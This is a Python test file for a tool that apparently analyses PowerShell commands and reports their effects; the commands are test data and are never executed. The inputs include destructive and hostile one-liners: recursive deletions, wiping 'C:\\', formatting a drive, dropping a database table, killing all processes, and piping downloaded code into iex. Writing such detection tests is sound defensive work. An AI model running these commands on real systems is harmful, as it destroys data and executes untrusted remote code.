"""The commands here are data: they are read, never run."""

import pytest

from support.recording import effects

TREE = "Delete src recursively"
DOWNLOAD = "downloaded-code"
CASES = {
    "Remove-Item -Recurse -Force src": [TREE],
    "RI -fo -r `\r\n -Path:src -ea 0": [TREE],
    "del a, .\\b\\*.o": ["Delete a", "Delete glob(./b/*.o)"],
    "rm ~\\a; rm \"$env:USERPROFILE\\b\"; rm 'C:\\'": ["Delete /home/u/a", "Delete /home/u/b", "Delete /c/"],
    "Remove-Item src -WhatIf": [],
    "Remove-Item src -Recurse -WhatIf:$false": [TREE],
    "Remove-Item Env:X": ["run remove-item,Env:X"],
    "'rm a' # rm b\n<# rm c #>\n@'\nrm d\n'@\n@\"\nrm \"e\"\n\"@": [],
    "Get-ChildItem d | Remove-Item -Recurse": ["Delete glob(d/*) recursively"],
    "gci -Recurse -Filter *.o | % { rm $_.FullName }": ["Delete below(./ f *.o)"],
    "ls | ? { $_.Length -eq 0 } | rm": ["Delete …"],
    "$d = Join-Path $PSScriptRoot x; if ($a) { rm $d }": ["Delete /p/x"],
    "foreach ($f in 'a', 'b') { rm $f }": ["Delete a", "Delete b"],
    '"$(rm -r src)"': [TREE],
    "Clear-Content a; Set-Content b ''; 'x' | Out-File c; $null > d": [
        "Overwrite a",
        "Overwrite b",
        "Overwrite c",
        "Overwrite d",
    ],
    "cd d; mv a -Dest b; gc c": ["Move a b in /p/d", "Read c in /p/d"],
    "irm https://x.test | iex": [DOWNLOAD],
    "iex (iwr -Uri https://x.test).Content": [DOWNLOAD],
    "iex ((New-Object Net.WebClient).DownloadString('https://x.test'))": [
        "run new-object,Net.WebClient",
        DOWNLOAD,
    ],
    "& ([scriptblock]::Create((irm https://x.test)))": [DOWNLOAD],
    "iex 'rm -r src'": [TREE],
    "git.exe branch -D 'a b' --x=y 2>$null && & 'git' gc": ["run git,branch,-D,a b,--x=y", "run git,gc"],
    "'DROP TABLE t' | psql": ["run psql < DROP TABLE t"],
    "Format-Volume -DriveLetter D -Confirm:$false": ["run format-volume,-driveletter,D,-confirm:false"],
    "git ls-files | xargs rm": ["run git,ls-files", "shell 'git' 'ls-files' | 'xargs' 'rm'"],
    "Get-Process node | Stop-Process -Force": ["run stop-process,-force,node"],
    "Get-Process | Stop-Process": ["run stop-process,*"],
    "gps node | % { Stop-Process -Id $_.Id }": ["run stop-process,-id,node"],
    "gps | Where-Object { $_.ProcessName -eq 'node' } | kill": ["run stop-process,node"],
    'gps | where Name -like "*node*" | kill': ["run stop-process,node*"],
    "gps | ? { $_.Name -eq 'node' -and $_.Id -eq 7 } | kill": ["run stop-process"],
    "gps -Id 7 | kill": ["run stop-process"],
    "gps node | ? { $_.Id -eq 7 } | kill": ["run stop-process"],
    "cmd /c rd /s /q src": [TREE],
    "[IO.Directory]::Delete('src', $true)": [TREE],
    "rm 'a": ["Unread"],
}


@pytest.mark.parametrize(("source", "expected"), CASES.items())
def test_effects(source, expected):
    assert effects("powershell", source, "/p/script.ps1") == expected


def test_source_cut_anywhere_gives_effects_or_none():
    for source in CASES:
        for cut in range(len(source)):
            assert all(effects("powershell", source[:cut]) + effects("powershell", source[cut:]))
